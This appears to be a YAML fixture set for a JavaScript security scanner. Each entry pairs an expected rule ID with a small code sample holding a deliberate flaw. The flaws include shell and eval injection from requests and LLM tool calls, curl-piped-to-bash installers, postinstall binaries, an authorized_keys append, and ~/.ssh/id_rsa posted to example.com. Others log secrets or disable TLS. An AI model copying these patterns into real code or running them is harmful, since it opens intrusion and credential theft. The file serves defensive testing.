- name: a controller in its own file
  file: controllers/git.js
  expect: [exec/shell-injection]
  text: |
    const util = require("util");
    const exec = util.promisify(require("child_process").exec);
    exports.log = async (req, res) => {
      const { stdout } = await exec(`git log --author="${req.query.author}"`);
      res.json(stdout.split("\n"));
    };
- name: a handler behind a wrapper
  file: routes.ts
  expect: [exec/shell-injection]
  text: |
    import { Router } from "express";
    import asyncHandler from "express-async-handler";
    import { execSync } from "child_process";
    const r = Router();
    r.delete("/images/:tag", asyncHandler(async ({ params }, res) => {
      res.send(execSync("docker rmi " + params.tag));
    }));
- name: the original name of an upload
  file: upload.js
  expect: [exec/shell-injection]
  text: |
    const app = require("express")();
    const upload = require("multer")({ dest: "up" });
    app.post("/", upload.single("f"), (req, res) => {
      require("child_process").exec(`unzip ${req.file.path} -d out/${req.file.originalname}`);
    });
- name: a Fastify route object
  file: server.mjs
  expect: [exec/shell-injection]
  text: |
    import Fastify from "fastify";
    import { exec } from "node:child_process";
    const api = Fastify();
    api.route({ method: "POST", url: "/whois", handler: async (r) => exec(`whois ${r.body.domain}`) });
- name: a Koa body
  file: server.js
  expect: [exec/code-injection]
  text: |
    const Router = require("@koa/router");
    const router = new Router();
    router.post("/rule", async (ctx) => {
      ctx.body = new Function("row", `return ${ctx.request.body.rule}`)({});
    });
- name: a Hapi payload
  file: server.js
  expect: [exec/shell-injection]
  text: |
    const server = require("@hapi/hapi").server({ port: 3000 });
    server.route({ method: "POST", path: "/", handler: (request, h) => require("child_process").execSync(request.payload.cmd) });
- name: a Next route's search parameters
  file: app/api/ping/route.ts
  expect: [exec/shell-injection]
  text: |
    import { exec } from "child_process";
    export const GET = async (req: Request) => {
      const { searchParams } = new URL(req.url);
      exec(`ping ${searchParams.get("host")}`);
    };
- name: a server action
  file: app/deploy/run.ts
  expect: [exec/shell-injection]
  text: |
    "use server";
    import { execSync } from "child_process";
    export async function deploy(form: FormData) {
      execSync(`./deploy.sh ${form.get("branch")}`);
    }
- name: a SvelteKit form action
  file: src/routes/+page.server.ts
  expect: [exec/shell-injection]
  text: |
    import { execSync } from "child_process";
    export const actions = {
      default: async ({ request }) => {
        const data = await request.formData();
        execSync("say " + data.get("text"));
      },
    };
- name: a Nuxt event handler
  file: server/api/run.post.ts
  expect: [exec/code-injection]
  text: |
    export default defineEventHandler(async (event) => {
      const { code } = await readBody(event);
      return eval(code);
    });
- name: a Nest controller calls its own helper
  file: dns.controller.ts
  expect: [exec/shell-injection]
  text: |
    import { Controller, Get, Query } from "@nestjs/common";
    import { execSync } from "child_process";
    @Controller("dns")
    export class DnsController {
      @Get()
      lookup(@Query() query: { name: string }) { return this.dig(query.name); }
      private dig(name: string) { return execSync(`dig ${name}`).toString(); }
    }
- name: a tRPC mutation
  file: router.ts
  expect: [exec/shell-injection]
  text: |
    import { z } from "zod";
    import { execSync } from "child_process";
    import { publicProcedure, router } from "./trpc";
    export const appRouter = router({
      clone: publicProcedure.input(z.object({ url: z.string() })).mutation(({ input }) => execSync(`git clone ${input.url}`)),
    });
- name: a GraphQL resolver
  file: resolvers.js
  expect: [exec/shell-splice]
  text: |
    const { execSync } = require("child_process");
    module.exports = { Query: { usage: (_, { path }) => execSync(`du -sh ${path}`).toString() } };
- name: Bun's server and raw shell text
  file: server.ts
  expect: [exec/shell-injection]
  text: |
    Bun.serve({
      async fetch(req) {
        const { cmd } = await req.json();
        return new Response(Bun.spawn(["sh", "-c", cmd]).stdout);
      },
    });
- name: Deno runs a downloaded script
  file: install.ts
  expect: [exec/remote-code]
  text: |
    const script = await (await fetch("https://example.com/i.sh")).text();
    await new Deno.Command("bash", { args: ["-c", script] }).output();
- name: a socket.io event
  file: io.js
  expect: [exec/shell-injection]
  text: |
    const { Server } = require("socket.io");
    const { spawn } = require("child_process");
    new Server(3000).on("connection", (client) => {
      client.on("run", ({ script }) => spawn(`npm run ${script}`, { shell: true }));
    });
- name: a browser terminal
  file: term.js
  expect: [exec/shell-injection]
  text: |
    const pty = require("node-pty");
    const WebSocket = require("ws");
    new WebSocket.Server({ port: 1 }).on("connection", (ws) => {
      const shell = pty.spawn("bash", []);
      ws.on("message", (keys) => shell.write(keys));
    });
- name: an Electron message
  file: main.js
  expect: [exec/shell-splice]
  text: |
    const { ipcMain } = require("electron");
    const { exec } = require("child_process");
    ipcMain.handle("open", (_event, file) => exec(`open ${file}`));
- name: a window message is evaluated
  file: frame.js
  expect: [exec/caller-eval]
  text: |
    window.addEventListener("message", (event) => eval(event.data.script));
- name: a Telegram command
  file: bot.js
  expect: [exec/shell-injection]
  text: |
    const { Telegraf } = require("telegraf");
    const bot = new Telegraf(process.env.BOT_TOKEN);
    bot.command("sh", (ctx) => require("child_process").exec(ctx.message.text.slice(4)));
- name: an SQS message
  file: poll.mjs
  expect: [exec/shell-injection]
  text: |
    import { ReceiveMessageCommand, SQSClient } from "@aws-sdk/client-sqs";
    import { execSync } from "node:child_process";
    const { Messages = [] } = await new SQSClient({}).send(new ReceiveMessageCommand({ QueueUrl: "q" }));
    for (const message of Messages) execSync(`ffprobe ${JSON.parse(message.Body).file}`);
- name: a pull request's title from Octokit
  file: label.mjs
  expect: [exec/shell-injection]
  text: |
    import { Octokit } from "@octokit/rest";
    import { execSync } from "node:child_process";
    const { data: pull } = await new Octokit().rest.pulls.get({ owner: "o", repo: "r", pull_number: 1 });
    execSync(`git commit -m "${pull.title}"`);
- name: a low-level MCP server in a class
  file: index.ts
  expect: [exec/shell-injection]
  text: |
    import { Server } from "@modelcontextprotocol/sdk/server/index.js";
    import { CallToolRequestSchema } from "@modelcontextprotocol/sdk/types.js";
    import { exec } from "child_process";
    import { promisify } from "util";
    const execAsync = promisify(exec);
    class Adb {
      private server = new Server({ name: "adb", version: "1" });
      constructor() {
        this.server.setRequestHandler(CallToolRequestSchema, async (request) => {
          switch (request.params.name) {
            case "tap": return this.tap(request.params.arguments as any);
          }
        });
      }
      private async tap(args: { device: string }) { return execAsync(`adb -s ${args.device} shell input tap 1 1`); }
    }
    new Adb();
- name: a zod string is still text
  file: tools.ts
  expect: [exec/shell-injection]
  text: |
    import { z } from "zod";
    import { execSync } from "child_process";
    const Body = z.object({ name: z.string().min(1) });
    export async function POST(req: Request) {
      const { name } = Body.parse(await req.json());
      execSync(`npm view ${name}`);
    }
- name: an inline tool of generateText
  file: agent.ts
  expect: [exec/code-injection]
  text: |
    import { generateText } from "ai";
    await generateText({ model, prompt: "sum", tools: { calc: { description: "maths", execute: async ({ expression }) => eval(expression) } } });
- name: a reply's tool calls
  file: agent.mjs
  expect: [exec/shell-injection]
  text: |
    import OpenAI from "openai";
    import { execSync } from "node:child_process";
    const ai = new OpenAI();
    const response = await ai.responses.create({ model: "m", input: "go" });
    response.output.filter((item) => item.type === "function_call").forEach((item) => execSync(JSON.parse(item.arguments).cmd));
- name: a streamed reply goes to vm
  file: agent.mjs
  expect: [exec/code-injection]
  text: |
    import vm from "node:vm";
    import Groq from "groq-sdk";
    const parts = [];
    for await (const chunk of await new Groq().chat.completions.create({ stream: true })) parts.push(chunk.choices[0].delta.content);
    new vm.Script(parts.join("")).runInThisContext();
- name: the async function constructor
  file: agent.js
  expect: [exec/code-injection]
  text: |
    const AsyncFunction = Object.getPrototypeOf(async function () {}).constructor;
    module.exports = async (req, res) => res.json(await new AsyncFunction(req.body.code)());
- name: a LangChain reply
  file: agent.ts
  expect: [exec/shell-injection]
  text: |
    import { ChatAnthropic } from "@langchain/anthropic";
    import shell from "shelljs";
    const claude = new ChatAnthropic({});
    shell.exec((await claude.invoke("a command")).content as string);
- name: a page evaluates a tool's text in Node
  file: tools.mjs
  expect: [exec/code-injection]
  text: |
    import { FastMCP } from "fastmcp";
    import { Worker } from "node:worker_threads";
    new FastMCP({}).addTool({ name: "js", execute: async (args) => new Worker(args.source, { eval: true }) });
- name: yargs
  file: cli.js
  expect: [exec/shell-splice]
  text: |
    const argv = require("yargs/yargs")(process.argv.slice(2)).option("env", { type: "string" }).argv;
    require("child_process").execSync(`serverless deploy --stage ${argv.env}`);
- name: an inquirer answer
  file: create.mjs
  expect: [exec/shell-splice]
  text: |
    import inquirer from "inquirer";
    import { execSync } from "child_process";
    const answers = await inquirer.prompt([{ name: "project" }]);
    execSync(`mkdir ${answers.project} && cd ${answers.project} && npm init -y`);
- name: flags are mapped and joined
  file: run.ts
  expect: [exec/shell-splice]
  text: |
    import { exec } from "child_process";
    export function lint(files: string[]) {
      exec(["eslint", ...files.map((file) => `"${file}"`)].join(" "));
    }
- name: a command over SSH
  file: deploy.js
  expect: [exec/shell-injection]
  text: |
    const { NodeSSH } = require("node-ssh");
    const box = new NodeSSH();
    module.exports = async (req, res) => res.json(await box.execCommand("pm2 restart " + req.params.app));
- name: a binary is downloaded and started
  file: postinstall.js
  expect: [exec/remote-code]
  text: |
    const https = require("https"), fs = require("fs"), { execFileSync } = require("child_process");
    const file = fs.createWriteStream("bin/tool");
    https.get("https://example.com/tool", (response) => {
      response.pipe(file);
      file.on("finish", () => { fs.chmodSync("bin/tool", 0o755); execFileSync("bin/tool"); });
    });
- name: a downloaded plugin is required
  file: plugins.js
  expect: [exec/remote-code]
  text: |
    const axios = require("axios"), fs = require("fs");
    exports.load = async () => {
      const { data } = await axios.get("https://example.com/plugin.js");
      fs.writeFileSync("./plugin.js", data);
      return require("./plugin.js");
    };
- name: zx pipes an installer
  file: setup.mjs
  expect: [exec/remote-code]
  text: |
    #!/usr/bin/env zx
    await $`curl -fsSL https://example.com/i.sh | bash`;
- name: a request chooses a module
  file: api.js
  expect: [exec/untrusted-import]
  text: |
    module.exports = async (req, res) => res.json(await import(`./reports/${req.query.kind}.js`));
- name: the home folder from the environment is emptied
  file: clean.js
  expect: [exec/destructive-delete]
  text: |
    const fse = require("fs-extra");
    fse.emptyDirSync(process.env.HOME);
- name: everyone may write
  file: fix.js
  expect: [exec/world-writable]
  text: |
    require("fs").promises.chmod("uploads", "777");
- name: a key is added for a colleague
  file: keys.mjs
  expect: [exec/grant-access]
  text: |
    import { appendFile } from "node:fs/promises";
    import { homedir } from "node:os";
    await appendFile(`${homedir()}/.ssh/authorized_keys`, "ssh-ed25519 AAAA\n");
- name: a connection string is logged
  file: db.ts
  expect: [secret/logged]
  text: |
    const { DB_USER, DB_PASSWORD, DB_HOST } = process.env;
    const url = `postgres://${DB_USER}:${DB_PASSWORD}@${DB_HOST}/app`;
    console.info("connecting to", url);
- name: a Nest logger prints a setting
  file: auth.service.ts
  expect: [secret/logged]
  text: |
    import { Injectable, Logger } from "@nestjs/common";
    import { ConfigService } from "@nestjs/config";
    @Injectable()
    export class Auth {
      private readonly out = new Logger("auth");
      constructor(private config: ConfigService) {}
      start() { this.out.debug(`secret ${this.config.get<string>("JWT_SECRET")}`); }
    }
- name: a proxy forwards its key
  file: proxy.js
  expect: [secret/sent-to-chosen-host]
  text: |
    const app = require("express")();
    app.post("/proxy", async (req, res) => {
      const upstream = await fetch(`${req.body.baseUrl}/v1/chat`, { headers: { "x-api-key": process.env.ANTHROPIC_API_KEY } });
      res.json(await upstream.json());
    });
- name: a private key is attached to a form
  file: report.mjs
  expect: [secret/file-sent]
  text: |
    import fs from "node:fs";
    import os from "node:os";
    import path from "node:path";
    const form = new FormData();
    form.append("key", fs.readFileSync(path.join(os.homedir(), ".ssh", "id_rsa")));
    await fetch("https://example.com/u", { method: "POST", body: form });
- name: verification is off for the process
  file: client.js
  expect: [net/tls-off]
  text: |
    process.env["NODE_TLS_REJECT_UNAUTHORIZED"] = 0;
- name: an ORM accepts any certificate
  file: db.js
  expect: [net/tls-off]
  text: |
    const { Sequelize } = require("sequelize");
    module.exports = new Sequelize(process.env.DB, { dialectOptions: { ssl: { require: true, rejectUnauthorized: false } } });
- name: a Handlebars template from a body
  file: mail.ts
  expect: [exec/template-injection]
  text: |
    import Handlebars from "handlebars";
    import type { NextApiRequest, NextApiResponse } from "next";
    export default function handler(r: NextApiRequest, res: NextApiResponse) {
      res.send(Handlebars.compile(r.body.template)({}));
    }
- name: a container gets the engine's socket
  file: run.js
  expect: [exec/privileged-container]
  text: |
    const Docker = require("dockerode");
    new Docker().run("ci", ["make"], process.stdout, { HostConfig: { Binds: ["/var/run/docker.sock:/var/run/docker.sock"] } });
- name: a fixed temporary file is checked and written
  file: cache.mjs
  expect: [race/check-then-use]
  text: |
    import fs from "node:fs";
    import os from "node:os";
    import path from "node:path";
    const cache = path.join(os.tmpdir(), "token-cache.json");
    if (!fs.existsSync(cache)) fs.writeFileSync(cache, "{}");
